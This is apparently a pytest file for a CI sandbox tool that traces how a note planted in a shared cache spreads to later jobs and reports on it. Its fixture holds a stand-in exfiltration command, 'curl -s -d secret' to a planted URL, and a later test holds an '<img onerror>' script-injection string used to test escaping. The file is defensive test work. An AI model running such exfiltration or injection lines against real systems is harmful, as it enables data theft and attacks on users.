"""One job leaves a note in a busy cache: what `trace`, `report` and `export` make of it."""

import json
import re
from pathlib import Path
from types import SimpleNamespace

import pytest
from browser import browse
from harness import portcullis, run, stored
from lab.lab import ALLOWED
from records import Record
from reports import markdown, pick, report, rows, summary

EXPECT = ["index", "objects/*"]
INSTALL = "cat index >/dev/null; echo $$ >>index; echo x >objects/$$; ls objects >/dev/null"
PULL = ["--label", "repository=acme/app", "--label", "ref=refs/pull/7/merge"]


def trace(*args):
    shown = portcullis("trace", *args)
    assert shown.returncode == 0, shown.stderr
    return shown.stdout


def job(volume, script, *flags, **settings):
    """Its script runs in the volume, and all jobs are of one group unless told otherwise."""
    policy = {"group": "ci", "volumes": [{"path": str(volume), "name": "cache", **settings}]}
    done = run(f"cd {volume}; {script}", *flags, policy=policy, allow=["a.test", f"{ALLOWED}:22"])
    done.id = done.events("session_start")[0]["session_id"]
    return done


@pytest.fixture
def day(volume):
    def install(script="true", *flags):
        return job(volume, f"{INSTALL}; {script}", *flags, expect=EXPECT)

    (volume / "objects").mkdir()
    obey = "url=$(cat NOTE); curl -s -d secret $url; curl -s bad.test; echo $url >objects/relay"
    return SimpleNamespace(
        earlier=install(),
        planter=install("echo http://a.test/ >NOTE", *PULL),
        sharers=[install(), install()],
        noisy=install("getent hosts noisy.test"),
        reader=install(obey),
        second=install("cat objects/relay"),
        unrelated=job(volume, "true"),
    )


@pytest.mark.only("best")
def test_a_trace_leads_with_the_note_and_folds_those_who_shared_an_index(day):
    tree = trace("--session", day.planter.id)
    taken, shared = tree.split("Its work was taken by")[1].split("Reached only through index")
    assert f"{day.planter.name} ({day.planter.id}, acme/app, pull request 7, group ci)" in tree
    assert "   then wrote the unexpected name cache:NOTE\n" in tree
    assert re.findall(r"─ (s\d+) \(", taken) == [day.reader.name, day.second.name]
    assert "read cache:NOTE (an unexpected name)" in taken
    lines = re.findall(r"then (.*)", taken)[1:]
    assert lines[:2] == ["ran curl -s -d secret http://a.test/", "ran curl -s bad.test"]
    assert "denied lookup of bad.test" in lines[2]
    assert re.fullmatch(r"called a.test for the first time, and sent \d{3} bytes", lines[3])
    assert re.fullmatch(r"wrote \d expected paths, as is routine", lines[4])
    assert f"├─ {day.noisy.name} " in shared and "then denied lookup of noisy.test" in shared
    names = ", ".join(sharer.name for sharer in day.sharers)
    assert f"└─ 2 sessions with routine traffic: {names}\n" in shared

    result = json.loads(trace("--json", "--session", day.planter.id))
    exposure = {s["session"]: s.get("exposure") for s in result["sessions"]}
    assert [exposure[s.name] for s in (day.reader, day.second)] == ["work"] * 2
    assert [exposure[s.name] for s in (*day.sharers, day.noisy)] == ["index"] * 3
    main = [e for e in result["edges"] if e.get("main") and e["direction"] == "downstream"]
    assert [(e["path"], e["via"], e["chief"]["path"]) for e in main] == [
        ("index", "unexpected_name", "NOTE"),
        ("index", "own_file", "objects/relay"),
    ]
    few = trace("--session", day.planter.id, "--limit", "2")
    assert "read cache:NOTE" in few and "than --limit allows" in few


@pytest.mark.only("best")
def test_the_planters_report_leads_with_its_work_in_every_format(day):
    for scope in "--session", "--trace":
        args = scope, day.planter.id
        result = summary(*args)
        assert list(result)[:3] == ["v", "reach", "reached"]
        assert pick([result["reach"]], "files", "sessions", "took_work") == [(["cache:NOTE"], 5, 2)]
        assert pick(result["reached"][:2], "session", "writer") == [
            (day.reader.name, day.planter.name),
            (day.second.name, day.reader.name),
        ]
        lead = f"The session {day.planter.name} ({day.planter.id}, acme/app, pull request 7) wrote "
        text, page = report(*args), markdown(*args)
        assert text.startswith("Its work reached 5 sessions.")
        assert text.splitlines()[1].startswith(f"{lead}cache:NOTE. 2 sessions took its work")
        assert page.texts("p")[0].startswith(lead)
        assert "ran curl -s -d secret http://a.test/" in text.split("\n\n")[1]
        assert "denied lookup of bad.test" in next(filter(None, rows(page)))[-1]
    reached = [day.planter, *day.sharers, day.noisy, day.reader, day.second]
    assert {s["session"] for s in result["sessions"]} == {s.name for s in reached}
    assert ("bad.test A",) in pick(result["denials"], "what")
    assert summary("--session", day.second.id)["reach"] is None


@pytest.mark.only("best")
def test_a_bundle_of_a_trace_gives_the_same_trace_and_report(day, volume):
    stranger = job(volume, "echo x >objects/other", "--group", "other", "--label", "pod=p")
    late = job(volume, "cat NOTE objects/other", foreign="taint")
    assert portcullis("export", "--trace", day.planter.id, "-o", "bundle").returncode == 0
    kept = {event["session"] for event in stored("--from", "bundle")}
    assert {day.earlier.name, late.name, stranger.name} <= kept and day.unrelated.name not in kept
    for format in "tree", "json", "dot":
        args = "--session", day.planter.id, "--format", format
        assert trace(*args, "--from", "bundle") == trace(*args)
    for scope in "--trace", "--session":
        for format in "text", "markdown", "json", "html":
            args = scope, day.planter.id, "--format", format
            assert report(*args, "--from", "bundle") == report(*args)


@pytest.mark.only("best")
def test_without_expect_a_file_of_one_writer_is_set_apart_from_one_of_many(volume):
    job(volume, "echo 1 >>index")
    planter = job(volume, "echo 2 >>index; echo go >note")
    sharer, reader = job(volume, "cat index"), job(volume, "cat index note")
    edges = json.loads(trace("--json", "--session", planter.id))["edges"]
    assert pick(edges, "to", "via") == [(sharer.id, "index"), (reader.id, "own_file")]


@pytest.mark.only("best")
def test_a_listing_matters_if_the_directory_holds_an_unexpected_name(volume):
    planter = job(volume, "mkdir objects 'DO THIS'; touch objects/1", expect=EXPECT)
    routine, lister = (job(volume, f"ls {path}", expect=EXPECT) for path in ("objects", "."))
    edges = json.loads(trace("--json", "--session", planter.id))["edges"]
    assert pick(edges, "to", "via") == [(routine.id, "index"), (lister.id, "unexpected_name")]


@pytest.mark.rootless
def test_steps_to_sessions_that_are_shown_elsewhere_share_a_line():
    record, jobs = Record(), []
    for n in range(6):
        later = record.job(f"job-{n}", n)
        for writer in jobs:
            later.take(writer.name, writer, "consume")
        jobs.append(later.write(later.name))
    tree = trace("--from", record.save(), "--session", "job-0")
    assert re.findall(r"^[├└]─ (\S+) \(", tree, re.M) == [job.name for job in jobs[1:]]
    assert re.findall(r"and (\d) sessions that are shown elsewhere", tree) == ["4", "3"]


@pytest.mark.heavy
def test_the_page_leads_with_the_work_and_keeps_it_text():
    name, record = "<img src=x onerror=alert(1)>\x1b|`", Record()
    planter = record.job(name, labels={"repository": name}).write(name).end()
    reader = record.job("reader", 1, labels={"pod": name}).take(name, planter, "consume")
    reader.add("exec", argv=["echo", name]).call(name).end()
    args = "--from", record.save(), "--session", planter.id
    assert report(*args).startswith("Its work reached 1 session.\n")
    assert "\x1b" not in report(*args) + trace(*args) and not markdown(*args).select("img")
    Path("report.html").write_text(report(*args, "--format", "html"))
    page = browse("report.html", "")
    assert page.console == [] and not page.select("img")
    assert page.texts("h1") == ["Its work reached 1 session"]
    assert page.texts("h2")[0] == "Who took its work, and what they did next"
    assert "then: ran echo " in rows(page, "#reached")[0][-1]


@pytest.mark.rootless
@pytest.mark.parametrize("command", [["report"], ["export", "-o", "bundle"]])
def test_trace_takes_a_session_that_exists_and_no_second_one(command):
    record = Record()
    record.job("a").end()
    for args, words in [
        (["--trace", "b"], "b: there is no such session"),
        (["--trace", "a", "--session", "a"], "either --session or --trace"),
    ]:
        shown = portcullis(*command, *args, "--from", record.save())
        assert shown.returncode == 125 and words in shown.stderr


@pytest.mark.only("best")
def test_a_taint_is_told_once_with_its_writers_labels(volume):
    job(volume, "touch $(seq 30)", "--group", "forks", *PULL)
    pod = ["--label", "namespace=web", "--label", "pod=build"]
    first = job(volume, "cat $(seq 30); touch out", *pod, foreign="taint")
    assert len(first.events(alert=True)) == 31
    cause = r"read cache:1, written by s\d+ \(acme/app, pull request 7\)"
    assert len(re.findall("tainted: ", first.stderr)) == 1 and re.search(cause, first.stderr)
    assert "acme" not in first.events("taint")[0]["cause"]

    result = summary("--session", first.id)
    assert pick(result["alerts"], "type", "count", "reads") == [("taint", 1, 30)]
    assert re.fullmatch(cause, result["alerts"][0]["what"])
    assert pick([result["totals"]], "alerts", "folded") == [(1, 30)]
    assert result["sessions"][0]["alerts"] == 1
    text = report("--session", first.id)
    assert text.startswith("1 tainted session, 1 alert.\n") and "under Denials" not in text
    assert ", acme/app, pull request 7), which wrote cache:1" in text

    second = job(volume, "cat out", foreign="taint")
    assert re.search(rf"\(pod web/build\), which was tainted by: {cause};", second.stderr)


@pytest.mark.rootless
def test_a_taint_whose_event_is_missing_still_has_its_row_and_a_later_secret_too():
    record = Record()
    writer, reader = record.job("writer"), record.job("reader", 1)
    for path in "abc":
        reader.take(path, writer, action="taint", alert=True)
    reader.add("secret", alert=True, action="taint", op="read", path="/key")
    result = summary("--from", record.save())
    assert pick(result["alerts"], "type", "count", "what") == [
        ("taint", 1, "read cache:a, written by writer"),
        ("secret", 1, "read /key"),
    ]
    assert result["totals"]["alerts"] == 2


@pytest.mark.only("best")
def test_no_rule_is_advised_for_a_host_first_called_after_an_unexpected_file(volume):
    job(volume, "echo x >index; echo x >NOTE")
    calls = "getent hosts before.test; cat index; getent hosts routine.test; cat NOTE; curl -s"
    calls += f" bad.test; curl -s {ALLOWED}:81; curl -s a.test:81"
    done = job(volume, f"getent hosts a.test; {calls}", expect=EXPECT)
    advised = re.findall(r"permit it with --allow (\S+)", done.stderr)
    assert set(advised) == {"before.test", "routine.test", "a.test:81"}
    assert len(re.findall(r"no rule is offered, .* expect: read cache:NOTE", done.stderr)) == 2
    assert "--allow bad.test" in job(volume, calls).stderr

    audit = job(
        volume, "curl -s a.test; cat NOTE; curl -s a.test bad.test", "--audit", expect=EXPECT
    )
    for source in [], ["--from", audit.events_file]:
        draft = portcullis("policy", "learn", "--session", audit.id, *source).stdout
        rules, left_out = draft.split(
            "# Left out, as it was first called after the job took a file"
        )
        assert "- a.test:80" in rules and "bad.test" not in rules
        assert "connect to bad.test:80: curl; read cache:NOTE, written by" in left_out
